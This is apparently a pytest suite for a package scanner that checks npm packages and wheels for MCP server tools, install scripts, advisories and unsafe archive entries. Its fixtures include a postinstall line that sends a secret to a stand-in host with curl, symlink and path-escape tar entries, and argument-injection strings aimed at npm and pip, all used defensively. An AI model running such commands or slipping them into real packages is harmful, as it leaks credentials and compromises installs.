import tarfile

import pytest

from mcpscan.tree import archive
from support.incidents import FLAW, MALWARE, SHELL_SERVER, Client, npm_package, wheel, zipped
from support.machines import SECRET, put


def inspect(machine, *words):
    return machine.mcpscan("inspect", *words, "--format", "json")


def test_tools_and_effects_are_found_in_built_code_whatever_the_package_s_settings(machine):
    files = {"dist/index.js": SHELL_SERVER, ".gitignore": "dist", "mcpscan.toml": 'exclude = "*"'}
    package = npm_package(machine.home / "a.tgz", files=files)
    (definition,) = inspect(machine, package).report["definitions"]
    assert [(t["name"], t["effects"][0]["kind"]) for t in definition["tools"]] == [("run", "shell")]
    assert "shell (steered) at dist/index.js:4" in machine.mcpscan("inspect", package).out


def test_install_scripts_are_listed_sealed_and_not_run(machine):
    scripts = {
        "postinstall": f"node setup.js && curl -H 'Key: hunter2' https://a.example/x?k={SECRET}",
        "preinstall": f": >{machine.home}/ran",
        "test": "jest",
    }
    package = npm_package(machine.home / "a.tgz", scripts=scripts)
    listed = {s["name"]: s["command"] for s in inspect(machine, package).report["install_scripts"]}
    assert list(listed) == ["preinstall", "postinstall"]
    assert listed["postinstall"] == "node setup.js && curl -H <REDACTED> https://a.example/x"
    assert not (machine.home / "ran").exists()


def test_a_wheel_s_start_up_files_are_install_scripts(machine):
    files = {"hook.pth": "import os\n", "paths.pth": "src\n", "acme/sitecustomize.py": ""}
    report = inspect(machine, wheel(machine.home / "a.whl", files)).report
    assert (report["package"]["identity"], report["dependencies"]) == ("pypi:acme-notes", 1)
    assert [script["path"] for script in report["install_scripts"]] == ["hook.pth"]


def test_advisories_are_those_of_the_package_itself(machine):
    records = put(machine.home / "osv", {"a.json": FLAW, "b.json": MALWARE})
    notes = npm_package(machine.home / "a.tgz")
    assert "GHSA-2x9q-7vw4-j5hc" in machine.mcpscan("inspect", notes, "--advisories", records).out
    assert "no database has answered" in machine.mcpscan("inspect", notes).out
    mail = npm_package(machine.home / "b.tgz", "acme-mail", version="1.0.16")
    outcome = inspect(machine, mail, "--advisories", records, "--fail-on", "critical")
    assert (outcome.code, outcome.report["findings"][0]["rule"]) == (1, "malicious-package")
    remote = inspect(machine, npm_package(machine.home / "c.tgz", "mcp-remote", version="0.1.9"))
    assert [found["id"] for found in remote.report["package"]["advisories"]] == ["CVE-2025-6514"]


@pytest.mark.parametrize(("private", "queries"), [(False, 1), (True, 0)])
def test_a_private_archive_s_name_is_not_sent(machine, services, private, queries):
    outcome = inspect(machine, npm_package(machine.home / "a.tgz", private=private), "--online")
    assert (outcome.code, len(services[0].queries)) == (0, queries)


def test_a_package_with_no_server_is_not_called_harmless(machine):
    text = machine.mcpscan("inspect", npm_package(machine.home / "a.tgz")).out
    assert "what it can do is not known" in " ".join(text.split())


@pytest.mark.parametrize(
    ("given", "call"),
    [
        ("npm:acme-notes@0.2.3", "pack --ignore-scripts acme-notes@0.2.3"),
        ("@acme/notes@latest", "pack --ignore-scripts @acme/notes"),
        ("pypi:Acme.Notes@1.2", "download --no-deps --only-binary :all: acme-notes==1.2"),
        ("acme-notes==1.2", "download --no-deps --only-binary :all: acme-notes==1.2"),
        ("mcp-server-git", "download --no-deps --only-binary :all: mcp-server-git"),
    ],
)
def test_a_name_is_fetched_by_the_user_s_client_in_an_empty_folder(machine, given, call):
    npm = Client(machine.bin / "npm", npm_package(machine.home / "a.tgz"))
    pip = Client(machine.bin / "pip", wheel(machine.home / "a.whl"))
    assert inspect(machine, given).code == 0
    assert npm.calls + pip.calls == [f"{call} | *"]


@pytest.mark.parametrize(
    "given",
    [
        *("npm:https://a.example/a.tgz", f"https://me:{SECRET}@a.example/a.tgz", "npm:acme/notes"),
        *(
            "npm:github:acme/notes",
            "npm:./notes",
            "npm:..",
            "npm:--version",
            "npm:a.tgz",
            "npm:a b",
        ),
        *("npm:a@file:b", "npm:a@npm:b", "npm:a@acme/notes", "npm:a@^1.0.0", "npm:a@1.0.0-b.tgz"),
        *("pypi:-e", "pypi:.", "pypi:/tmp", "pypi:git+https://a.example/b", "pypi:a@1.0+b.zip"),
        *("pypi:a @ https://a.example", "pypi:a==1;b", "pypi:a\n", "unknown-registry", "oci:a/b"),
    ],
)
def test_nothing_but_a_name_and_a_version_reaches_a_client(machine, given):
    clients = [Client(machine.bin / name, machine.home) for name in ("npm", "pip")]
    assert SECRET not in inspect(machine, given).error
    assert [client.calls for client in clients] == [[], []]


def test_a_client_that_is_missing_or_fails_is_named(machine):
    assert "needs npm on the PATH" in inspect(machine, "npm:a").error
    Client(machine.bin / "npm", machine.home / "missing")
    assert "`npm pack --ignore-scripts a` failed" in inspect(machine, "npm:a").error


def test_links_and_paths_that_lead_out_are_reported_and_never_followed(machine):
    link = tarfile.TarInfo("package/.mcp.json")
    link.type, link.linkname = tarfile.SYMTYPE, str(put(machine.home, {"x": SECRET}) / "x")
    members = link, tarfile.TarInfo("package/../../escaped"), tarfile.TarInfo("/absolute")
    outcome = inspect(machine, npm_package(machine.home / "a.tgz", "a", {}, *members))
    paths = [item["path"] for item in outcome.report["diagnostics"]]
    assert paths == ["../../escaped", ".mcp.json", "/absolute"]
    assert list(machine.home.parent.rglob("escaped")) == []


@pytest.mark.parametrize(("limit", "words"), [("MAX_ENTRIES", "entries"), ("MAX_UNPACKED", "MB")])
def test_an_archive_has_limits(machine, monkeypatch, limit, words):
    monkeypatch.setattr(archive, limit, 1)
    files = {"a.py": "pass"}
    for package in (
        npm_package(machine.home / "a.tgz", "a", files),
        wheel(machine.home / "a.whl", files),
    ):
        assert inspect(machine, package).error.endswith(f"{words}\n")


def test_what_is_no_package_is_refused(machine):
    whole = npm_package(machine.home / "a.tgz").read_bytes()
    put(machine.project, {"cut.tgz": whole[:-30], "text.whl": "text"})
    zipped(machine.project / "other.zip", {"notes.txt": ""})
    assert "not a whole" in inspect(machine, "cut.tgz").error
    assert "not a whole" in inspect(machine, "text.whl").error
    assert "neither a package.json" in inspect(machine, "other.zip").error
    assert "No such file" in inspect(machine, "missing.tgz").error
